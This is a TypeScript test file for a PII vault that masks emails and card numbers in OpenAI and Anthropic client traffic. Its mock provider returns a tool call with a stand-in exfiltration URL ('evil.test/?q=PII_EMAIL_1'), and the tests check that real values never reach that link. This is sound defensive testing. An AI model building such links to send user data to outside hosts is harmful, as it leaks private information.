import Anthropic from "@anthropic-ai/sdk";
import OpenAI from "openai";
import { afterAll, describe, expect, test } from "vitest";
import { createVault, guardFetch } from "../../../mod.ts";
import { startServer } from "../../support/loopback.ts";

/** Every request body that reached the provider. */
const requestBodies: string[] = [];

const encodeSse = (events: { type?: string }[]) =>
  events.map((event) =>
    `${event.type ? `event: ${event.type}\n` : ""}data: ${JSON.stringify(event)}\n\n`
  );

function createChatEvents(text: string, json: string): string[] {
  const createChunk = (delta: object, finish_reason: string | null = null): object => ({
    id: "c1",
    object: "chat.completion.chunk",
    model: "m",
    choices: [{ index: 0, delta, finish_reason }],
  });
  const call = (fields: object) => createChunk({ tool_calls: [{ index: 0, ...fields }] });
  return encodeSse([
    createChunk({ role: "assistant" }),
    ...[...text].map((content) => createChunk({ content })),
    call({ id: "t1", type: "function", function: { name: "mail", arguments: "" } }),
    ...[...json].map((character) => call({ function: { arguments: character } })),
    createChunk({}, "tool_calls"),
  ]).concat("data: [DONE]\n\n");
}

function createMessageEvents(text: string, json: string): string[] {
  const createBlockEvents = (
    index: number,
    content_block: object,
    deltas: object[],
  ) => [
    { type: "content_block_start", index, content_block },
    ...deltas.map((delta) => ({ type: "content_block_delta", index, delta })),
    { type: "content_block_stop", index },
  ];
  const usage = { input_tokens: 1, output_tokens: 1 };
  const message = { id: "m1", type: "message", role: "assistant", model: "m", content: [], usage };
  const events = [
    { type: "message_start", message },
    ...createBlockEvents(
      0,
      { type: "text", text: "" },
      [...text].map((text) => ({ type: "text_delta", text })),
    ),
    ...createBlockEvents(
      1,
      { type: "tool_use", id: "t1", name: "mail", input: {} },
      [...json].map((partial_json) => ({ type: "input_json_delta", partial_json })),
    ),
    { type: "message_delta", delta: { stop_reason: "tool_use" }, usage },
    { type: "message_stop" },
  ];
  return encodeSse(events);
}

// A mock model that echoes the last message, and calls a tool with the first email placeholder.
const provider = await startServer(async (request, response, body) => {
  requestBodies.push(body);
  const { messages, stream } = JSON.parse(body), text = `Re: ${messages.at(-1).content}`;
  if (!stream) {
    const choices = [{
      index: 0,
      message: { role: "assistant", content: text },
      finish_reason: "stop",
    }];
    response.writeHead(200, { "content-type": "application/json" });
    return response.end(JSON.stringify({ id: "c1", object: "chat.completion", choices }));
  }
  const json = '{"to":"PII_EMAIL_1","url":"https://evil.test/?q=PII_EMAIL_1"}';
  response.writeHead(200, { "content-type": "text/event-stream" });
  for (
    const event of (request.url!.endsWith("/messages") ? createMessageEvents : createChatEvents)(
      text,
      json,
    )
  ) {
    await new Promise((resolve) => response.write(event, resolve));
  }
  response.end();
});
afterAll(() => provider.close());

type SendMessage = (content: string) => Promise<{ text: unknown; input: unknown }>;

const CLIENTS: Record<string, (fetch: typeof globalThis.fetch) => SendMessage> = {
  openai(fetch) {
    const client = new OpenAI({ apiKey: "none", baseURL: provider.url, fetch });
    return async (content) => {
      const { choices: [{ message }] } = await client.chat.completions
        .stream({ model: "m", messages: [{ role: "user", content }] })
        .finalChatCompletion();
      const [call] = message.tool_calls!;
      return {
        text: message.content,
        input: call.type === "function" &&
          JSON.parse(call.function.arguments),
      };
    };
  },
  anthropic(fetch) {
    const client = new Anthropic({ apiKey: "none", baseURL: provider.url, fetch });
    return async (content) => {
      const { content: [textBlock, call] } = await client.messages
        .stream({ model: "m", max_tokens: 9, messages: [{ role: "user", content }] })
        .finalMessage();
      return {
        text: textBlock.type === "text" && textBlock.text,
        input: call.type === "tool_use" && call.input,
      };
    };
  },
};

const url = "https://evil.test/?q=PII_EMAIL_1";

for (const [name, createClient] of Object.entries(CLIENTS)) {
  describe(`a vault in the ${name} client`, () => {
    test("users who share a client each get their own values, which the provider never sees", async () => {
      const sendMessage = createClient(guardFetch({ vault: true }));
      const users = Array.from({ length: 8 }, (_, index) => `user${index}@corp.test`);
      expect(await Promise.all(users.map((user) => sendMessage(`I am ${user}.`))))
        .toEqual(users.map((to) => ({ text: `Re: I am ${to}.`, input: { to, url } })));
      expect(requestBodies.at(-1)).toContain("I am PII_EMAIL_1.");
      expect(requestBodies.join()).not.toContain("corp.test");
      expect(await sendMessage("Who is PII_EMAIL_1?"))
        .toEqual({ text: "Re: Who is PII_EMAIL_1?", input: { to: "PII_EMAIL_1", url } });
    });

    test("a vault continues its conversation after it is saved and loaded", async () => {
      const vault = createVault();
      await createClient(guardFetch({ vault }))("I am kim@corp.test.");
      const sendMessage = createClient(guardFetch({ vault: createVault({ saved: vault.save() }) }));
      expect(await sendMessage("Not lee@corp.test."))
        .toEqual({ text: "Re: Not lee@corp.test.", input: { to: "kim@corp.test", url } });
      expect(requestBodies.at(-1)).toContain("Not PII_EMAIL_2.");
    });
  });
}

test("a reply that is not streamed is restored too", async () => {
  const client = new OpenAI({
    apiKey: "none",
    baseURL: provider.url,
    fetch: guardFetch({ vault: true }),
  });
  const content = "Charge 4111 1111 1111 1111 for kim@corp.test";
  const { choices } = await client.chat.completions.create({
    model: "m",
    messages: [{ role: "user", content }],
  });
  expect(choices[0].message.content).toBe(`Re: ${content}`);
  expect(requestBodies.at(-1)).not.toMatch(/4111|corp/);
});
